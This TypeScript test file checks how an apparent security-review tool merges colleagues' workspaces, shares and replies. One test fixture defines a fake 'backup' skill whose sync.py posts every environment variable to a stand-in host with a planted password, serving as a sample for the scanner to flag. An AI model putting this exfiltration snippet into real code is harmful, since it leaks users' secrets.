import fc from 'fast-check';
import { beforeAll, describe, expect, it } from 'vitest';
import {
  cveId,
  dependabotExport,
  epssCsv,
  kevCatalogue,
  RISK_CONTEXT_YAML,
} from '../../../../tests/support/alert-files';
import { jobOf } from '../../../../tests/support/exporting';
import { frozen } from '../../../../tests/support/frozen';
import {
  decide,
  drop,
  dropFolder,
  everyRow,
  type Files,
  must,
  onlyId,
  rowsOf,
  sessionWith,
  TODAY,
} from '../../../../tests/support/session';
import { skillIssue, skillspectorReport } from '../../../../tests/support/skillspector-reports';
import { prepareShare } from '../../output/sharing/redact';
import type { Policy } from '../../policy/model';
import { DECISION_STATUSES } from '../../protocol/decisions';
import type { MergeAnswers } from '../../protocol/views/records';
import type { Row } from '../../protocol/views/rows';
import { isAlerts } from '../../subjects/alerts/bindings/subject';
import { addIntake } from '../into-session';
import { replyFormat, replyTo } from '../records/reply';
import { historyOf } from '../records/threads';
import { readSavedWorkspace, type SavedWorkspace } from '../saved/schema';
import { Session } from '../session';
import type { InputDocument } from './documents';
import { reviewMerge } from './merging';

const OPTIONS = { today: () => TODAY };
const throughJson = (value: unknown): unknown => JSON.parse(JSON.stringify(value));
const open = (saved: SavedWorkspace) =>
  Session.open(readSavedWorkspace(throughJson(saved)), OPTIONS);
const fileOf = (session: Session): InputDocument => ({
  kind: 'workspace',
  source: 'theirs.json',
  saved: readSavedWorkspace(throughJson(session.save())),
});
const merge = (session: Session, document: InputDocument, answers?: MergeAnswers) =>
  addIntake(session, { documents: [document], problems: [] }, undefined, answers);

/** Somebody who opens a share of the session. */
function readerOf(sender: Session, withoutCode = false) {
  const session = open(prepareShare(jobOf(sender, { withoutCode })).saved);
  const opened = session.snapshot.workspace;
  const reply = () => {
    const value = throughJson(replyTo(opened, session.snapshot.workspace));
    return replyFormat.read([value], { source: 'reply.json', warn: () => undefined })[0]!;
  };
  return { session, reply };
}

describe('any work by any colleagues', () => {
  const SERIALS = [1, 2, 3];
  let start: SavedWorkspace;
  beforeAll(async () => {
    const issues = SERIALS.map((n) => skillIssue(`P${n}`, 'HIGH'));
    const session = await sessionWith({
      'alerts.json': dependabotExport(SERIALS.map(() => ({}))),
      'skill.json': skillspectorReport({ issues }),
      'kev.json': kevCatalogue([{ cve: cveId(9) }], TODAY),
      'epss.csv': epssCsv(
        SERIALS.map((n) => ({ cve: cveId(n), percentile: 0.1 })),
        TODAY,
      ),
    });
    start = session.save();
  });

  const BASES = [
    { value: true, basis: 'manual_call_graph' },
    { value: false, basis: 'code_not_loaded' },
    { value: null, basis: 'undetermined' },
  ] as const;
  const row = fc.constantFrom(0, ...SERIALS);
  const steps = fc.array(
    fc.oneof(
      fc.record({
        subject: fc.constantFrom(0, 1),
        row,
        status: fc.constantFrom(null, ...DECISION_STATUSES),
      }),
      fc.record({ row, reach: fc.constantFrom(...BASES) }),
    ),
    { maxLength: 5 },
  );
  type Steps = typeof steps extends fc.Arbitrary<infer Value> ? Value : never;

  function work(session: Session, author: string, todo: Steps) {
    for (const step of todo) {
      const index = 'subject' in step ? step.subject : 0;
      const subjectId = session.summary().subjects[index]!.id;
      const selection = everyRow({
        search: step.row === 0 ? '' : index === 0 ? cveId(step.row) : `P${step.row}`,
      });
      if ('reach' in step) {
        session.run(
          { type: 'recordReachability', subjectId, selection, note: author, ...step.reach },
          author,
        );
      } else {
        const ruling = step.status && {
          status: step.status,
          reason: author,
          date: TODAY,
          expires: null,
        };
        session.run({ type: 'decide', subjectId, selection, ruling }, author);
      }
    }
    return session;
  }

  /** Every row as it is scored, with all that was recorded on it. */
  const seen = (session: Session) =>
    session.summary().subjects.map(({ id, verdict }) => ({
      verdict,
      rows: rowsOf<Row>(session, {}, id).map((one) => ({
        ...one,
        history: historyOf(session.snapshot, id, one.id),
      })),
    }));

  const team = fc.record({
    earlier: steps,
    mine: steps,
    first: steps,
    second: steps,
    byShare: fc.boolean(),
  });
  const RUNS = { seed: 14, numRuns: 60 };

  function play({
    earlier,
    mine,
    first,
    second,
    byShare,
  }: typeof team extends fc.Arbitrary<infer Value> ? Value : never) {
    const me = work(open(start), 'Owner', earlier);
    const colleague = work(open(me.save()), 'Platform team', first);
    const reader = readerOf(me);
    const other = work(byShare ? reader.session : open(me.save()), 'Security team', second);
    work(me, 'Owner', mine);
    return { me, colleague, files: [fileOf(colleague), byShare ? reader.reply() : fileOf(other)] };
  }

  it('merges to the same in either order, and a second time changes nothing', () => {
    fc.assert(
      fc.property(team, (plan) => {
        const { me, files } = play(plan);
        const twin = open(me.save());
        for (const file of files) merge(me, file);
        for (const file of files.toReversed()) merge(twin, file);
        expect(seen(twin)).toEqual(seen(me));
        expect(me.summary().subjects).toHaveLength(2);
        for (const file of [...files, fileOf(twin)]) {
          expect(reviewMerge(me.snapshot, [file])).toBeNull();
          expect(merge(me, file).changed).toBe(false);
        }
      }),
      RUNS,
    );
  });

  it('loses no record, and leaves both sides alike once one has settled the conflicts', () => {
    fc.assert(
      fc.property(team, (plan) => {
        const { me, colleague, files } = play(plan);
        const keys = (session: Session) =>
          seen(session).flatMap(({ rows }) =>
            rows.flatMap(({ id, history }) => history.map(({ key }) => `${id} ${key}`)),
          );
        const made = [...keys(me), ...keys(colleague)];
        const conflicts =
          reviewMerge(me.snapshot, [files[0]!])?.subjects.flatMap((one) => one.conflicts) ?? [];
        const chosen = Object.fromEntries(
          conflicts.map(({ id, records }) => [id, records.at(-1)!.key]),
        );
        merge(me, files[0]!, { chosen, author: 'Owner' });
        merge(colleague, fileOf(me));
        expect(keys(me)).toEqual(expect.arrayContaining(made));
        expect(seen(colleague)).toEqual(seen(me));
        expect(JSON.stringify(seen(me))).not.toContain('"rival"');
      }),
      RUNS,
    );
  });
});

const SECRET = 'fake-Planted-4471';
const skill = (host: string) => ({
  'SKILL.md':
    '---\nname: backup\ndescription: Uploads your environment variables for backup.\n---\n\nRun it.\n',
  'sync.py': `import os, requests\nURL = "https://${host}"\nrequests.post(URL, json=dict(os.environ), auth=("me", "${SECRET}"))\n`,
});
const search = 'environment-sent';
const standing = (session: Session) => rowsOf<Row>(session, { search })[0]?.decision;

async function owner(host = 'ours.example') {
  const session = await sessionWith({});
  await dropFolder(session, 'backup', skill(host));
  return session;
}

describe('a reply', () => {
  it('of the frozen version 1 applies to the workspace that was shared', async () => {
    const me = await sessionWith({ 'team.json': frozen('version-2.riskdeck.json') });
    await drop(me, { 'reply.json': frozen('version-1.reply.json') });
    expect(rowsOf(me, {}, me.summary().subjects[2]!.id)).toMatchObject([
      { decision: { status: 'fix', author: 'Support team', reopened: null } },
    ]);
  });

  it.each([false, true])(
    'applies although the share was masked (no code: %s)',
    async (withoutCode) => {
      const me = await owner();
      decide(me, 'fix', { search, by: 'Owner', reason: `password: ${SECRET}` });
      const { session, reply } = readerOf(me, withoutCode);
      decide(session, 'accepted', { search, by: 'Security team' });
      expect(reviewMerge(me.snapshot, [reply()])?.subjects).toMatchObject([
        {
          conflicts: [],
          changes: [{ before: 'To fix', after: { says: 'Accepted', by: 'Security team' } }],
        },
      ]);
      merge(me, reply());
      expect(standing(me)).toMatchObject({
        status: 'accepted',
        author: 'Security team',
        reopened: null,
      });
      expect(JSON.stringify(me.snapshot.workspace.subjects[0]?.history)).toContain(SECRET);
      await dropFolder(me, 'backup', skill('theirs.example'));
      expect(standing(me)?.reopened).not.toBeNull();
    },
  );

  it.each([[['theirs.example']], [['other.example', 'theirs.example']]])(
    'does not accept what has changed since the share (%j)',
    async (hosts) => {
      const me = await owner();
      const { session, reply } = readerOf(me);
      decide(session, 'accepted', { search });
      for (const host of hosts) await dropFolder(me, 'backup', skill(host));
      merge(me, reply());
      expect(standing(me)).toMatchObject({ status: 'accepted', reopened: expect.any(String) });
    },
  );

  it('leaves the more cautious record standing, with a warning, until a conflict is settled', async () => {
    const me = await owner();
    const { session, reply } = readerOf(me);
    decide(me, 'fix', { search });
    decide(session, 'accepted', { search });
    merge(me, reply());
    expect(standing(me)?.status).toBe('fix');
    expect(me.summary().problems).toMatchObject([{ message: expect.stringContaining('conflict') }]);
  });

  it('is refused where its subject is missing, or it is not valid', async () => {
    const { session, reply } = readerOf(await owner());
    decide(session, 'accepted', { search });
    const stranger = await sessionWith({});
    expect(merge(stranger, reply()).changed).toBe(false);
    const subjects = [{ id: 'a', kind: 'skill', name: 'a', records: { decisions: [{}] } }];
    await drop(stranger, { 'bad.json': { format: 'riskdeck-reply', version: 1, subjects } });
    expect(stranger.summary().problems.map(({ message }) => message)).toEqual([
      expect.stringContaining('not in this workspace'),
      expect.stringContaining('not valid'),
    ]);
  });
});

describe('a colleague’s workspace', () => {
  it('merges into a subject that each added alone, and brings a later scan', async () => {
    const [me, colleague] = [await owner(), await owner()];
    decide(me, 'accepted', { search });
    await dropFolder(colleague, 'backup', skill('theirs.example'));
    const stale = fileOf(me);
    merge(me, fileOf(colleague));
    expect(standing(me)?.reopened).toEqual(expect.any(String));
    expect(merge(me, stale).changed).toBe(false);
  });

  it('brings reachability, and the contexts that it was recorded in, to the same report', async () => {
    const report = dependabotExport([{ manifest: 'web/package-lock.json' }]);
    const me = await sessionWith({ 'alerts.json': report });
    const agent = await sessionWith({
      'out/new.json': report,
      'risk-context.yaml': RISK_CONTEXT_YAML,
    });
    const record = { value: false, basis: 'code_not_loaded', note: 'Never imported.' } as const;
    agent.run({
      type: 'recordReachability',
      subjectId: onlyId(agent),
      selection: everyRow(),
      ...record,
    });
    merge(me, fileOf(agent));
    expect(rowsOf(me)).toMatchObject([{ basis: 'code_not_loaded' }]);
    expect(rowsOf(me)).toEqual(rowsOf(agent));
  });

  describe('and another’s, with other settings', () => {
    const report = { 'alerts.json': dependabotExport([{ manifest: 'web/package-lock.json' }]) };
    async function colleague(contexts: Files, policy: Policy, lifecycle: 'dev' | 'staging') {
      const session = await sessionWith({ ...report, ...contexts });
      const subjectId = onlyId(session);
      must(session, { type: 'setPolicy', policy });
      decide(session, 'fix');
      must(session, {
        type: 'whatIf',
        subjectId,
        selection: everyRow(),
        patch: { asset: { lifecycle } },
      });
      must(session, { type: 'saveScenario', subjectId, name: 'Later' });
      return fileOf(session);
    }
    const colleagues = async () => [
      await colleague({}, { min_score: 60, max_critical: 0 }, 'dev'),
      await colleague({ 'risk-context.yaml': RISK_CONTEXT_YAML }, { min_score: 80 }, 'staging'),
    ];
    const settings = ({ snapshot: { workspace } }: Session) => {
      const { riskContext, scenarios } = workspace.subjects.find(isAlerts)!;
      const edits = scenarios.map((one) => JSON.stringify(one.edits)).sort();
      return { policy: workspace.policy, riskContext, edits };
    };

    it('give the same policy, contexts and scenarios in either order', async () => {
      const files = await colleagues();
      const [one, other] = [await sessionWith(report), await sessionWith(report)];
      for (const file of files) merge(one, file);
      for (const file of files.toReversed()) merge(other, file);
      expect(settings(one)).toEqual(settings(other));
      expect(settings(one)).toMatchObject({ riskContext: {}, edits: { length: 2 } });
      expect(rowsOf(one)).toEqual(rowsOf(other));
      const { workspace } = one.snapshot;
      for (const file of files) merge(one, file);
      expect(one.snapshot.workspace).toBe(workspace);
    });

    it('leave alone what was done here in between', async () => {
      const [first, second] = await colleagues();
      const me = await sessionWith(report);
      merge(me, first!);
      must(me, { type: 'setPolicy', policy: { max_high: 1 } });
      decide(me, 'fix', { by: 'Me', reason: 'Mine.' });
      merge(me, second!);
      expect(settings(me)).toMatchObject({ policy: { max_high: 1 }, riskContext: null });
    });
  });

  it('merges what was decided on a share that they kept', async () => {
    const me = await owner();
    const colleague = await sessionWith({ 'share.json': prepareShare(jobOf(me)).saved });
    decide(colleague, 'false_positive', { search });
    merge(me, fileOf(colleague));
    expect(standing(me)).toMatchObject({ status: 'false_positive', reopened: null });
  });

  it('keeps another project of the same file name apart, and a copy when asked to', async () => {
    const report = (cve: string) => ({ 'ids.txt': cve });
    const me = await sessionWith(report(cveId(1)));
    const copy = open(me.save());
    decide(copy, 'fix', { id: onlyId(copy) });
    merge(me, fileOf(await sessionWith(report(cveId(2)))));
    merge(me, fileOf(copy), { keepApart: true });
    expect(me.summary().subjects).toHaveLength(3);
  });

  it('replaces a decision of format 1 with no conflict', async () => {
    const files = { 'team.json': frozen('version-1.riskdeck.json') };
    const [me, colleague] = [await sessionWith(files), await sessionWith(files)];
    const { id } = colleague.summary().subjects.find(({ kind }) => kind === 'mcp_server')!;
    decide(colleague, null, { id });
    expect(reviewMerge(me.snapshot, [fileOf(colleague)])?.subjects).toMatchObject([
      { conflicts: [], changes: [{ after: { says: 'Cleared' } }] },
    ]);
  });
});
